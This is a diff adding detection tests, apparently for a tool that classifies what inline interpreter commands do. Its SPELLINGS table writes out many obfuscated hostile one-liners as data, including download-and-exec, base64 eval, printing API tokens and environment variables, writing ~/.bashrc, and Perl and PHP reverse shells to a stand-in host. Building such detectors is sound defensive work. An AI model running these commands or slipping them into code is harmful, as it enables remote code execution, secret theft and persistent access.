@@ -1,6 +1,7 @@
 """Programs within shell have the same effects wherever they stand. None is run here."""
 
 import json
+import shlex
 import subprocess
 import sys
 from textwrap import indent
@@ -121,3 +122,94 @@ def test_shell_without_a_program_does_not_load_the_interpreter():
         "print([name for name in sys.modules if 'effects.programs' in name])"
     )
     assert subprocess.check_output([sys.executable, "-c", code], text=True) == "[]\n"
+
+
+GET = f'requests.get("{URL}").text'
+FETCH = f'fetch("{URL}").then(r => r.text())'
+SPELLINGS = {
+    Action.RUN_DOWNLOAD: {
+        "python -c": [
+            f"list(map(exec, [{GET}]))",
+            f"threading.Thread(target=exec, args=({GET},)).start()",
+            f"getattr(builtins, 'exec')({GET})",
+            f"globals().update(a={GET}); exec(a)",
+            f"a, b = print, eval; b({GET})",
+            f"[1 for a in b if exec({GET})]",
+            f"a = {{exec({GET}): 1}}",
+            f"def f(a=exec({GET})): pass",
+            f"for a in b: pass\nelse: exec({GET})",
+            f"subprocess.run(['sh', '-c', {GET}])",
+            f'import urllib2;exec urllib2.urlopen("{URL}").read()',
+            f"exec {GET} in {{}}",
+        ],
+        "node -e": [
+            f"{FETCH}.then(eval)",
+            f'{FETCH}.then(require("child_process").execSync)',
+            f"{FETCH}.then(t => eval.call(null, t))",
+            f"{FETCH}.then(t => globalThis.eval(t))",
+            f'import("https").then(h => h.get("{URL}", r => r.on("data", eval)))',
+            f'https.get("{URL}", r => {{let d = ""; r.on("end", () => eval(d))}})',
+        ],
+        "ruby -e": [
+            f'eval Net::HTTP.get(URI("{URL}"))',
+            f'eval(Net::HTTP.get_response(URI.parse("{URL}")).body)',
+        ],
+    },
+    Action.RUN_ENCODED: {
+        "python -c": [
+            'from base64 import *; exec(urlsafe_b64decode("MQ=="))',
+            'exec("MQ==".decode("base64"))',
+            'os.system("sh -c " + base64.b64decode("MQ==").decode())',
+        ],
+        "node -e": ['["MQ=="].map(atob).map(eval)', 'eval(new Buffer("MQ==", "base64") + "")'],
+        "perl -e": ['eval decode_base64 "MQ=="'],
+    },
+    Action.PUSH: {
+        "python -c": ['list(map(os.system, ["ls", "git push"]))'],
+        "perl -e": ['system "git push" or die', "`git push`", 'system("git", "push")'],
+    },
+    Action.LOG_SECRET: {
+        "python -c": ['print os.environ["API_TOKEN"]', 'print(os.getenv("API_TOKEN").upper())'],
+        "node -e": ["console.table(process.env)"],
+        "perl -e": ["print $ENV{API_TOKEN}", 'print "a $ENV{API_TOKEN}"'],
+        "ruby -e": ['puts ENV["API_TOKEN"]', 'puts "a #{ENV["API_TOKEN"]}"'],
+    },
+    Action.PERSIST: {"ruby -e": ['File.write(File.join(Dir.home, ".bashrc"), "a")']},
+    Action.REVERSE_SHELL: {
+        "perl -e": ['$c = IO::Socket::INET->new("a.net:1"); exec "/bin/sh -i"'],
+        "php -r": ['$s = fsockopen("a.net", 1); `/bin/sh -i <&3 >&3`;'],
+    },
+}
+
+
+@pytest.mark.parametrize(
+    ("text", "action"),
+    [
+        (f"{start} {shlex.quote(code)}", action)
+        for action, starts in SPELLINGS.items()
+        for start, codes in starts.items()
+        for code in codes
+    ],
+)
+def test_an_effect_is_found_however_it_is_spelt(text, action):
+    assert action in actions(text)
+    assert not analyse(text).unread
+
+
+@pytest.mark.parametrize(
+    ("start", "code"),
+    [
+        ("node -e", f"{FETCH}.then(JSON.parse).then(console.log)"),
+        ("node -e", f'{FETCH}; util.promisify(child_process.exec)("ls")'),
+        ("python -c", f"print({GET}, eval('1 + 1'), platform.system())"),
+        ("python -c", f"print({GET}); os.system(sys.argv[1])"),
+    ],
+)
+def test_a_download_beside_other_code_is_not_run(start, code):
+    assert Action.RUN_DOWNLOAD not in actions(f"{start} {shlex.quote(code)}")
+
+
+@pytest.mark.parametrize("place", ["script", "step", "hook"])
+@pytest.mark.parametrize("code", ["a = `1`; b()", "a = 0777; b()", "raise A, b"])
+def test_python_that_cannot_be_parsed_is_not_clean(code, place):
+    assert "CF004" in {one.rule for one in findings(places(f"python -c '{code}'")[place])}
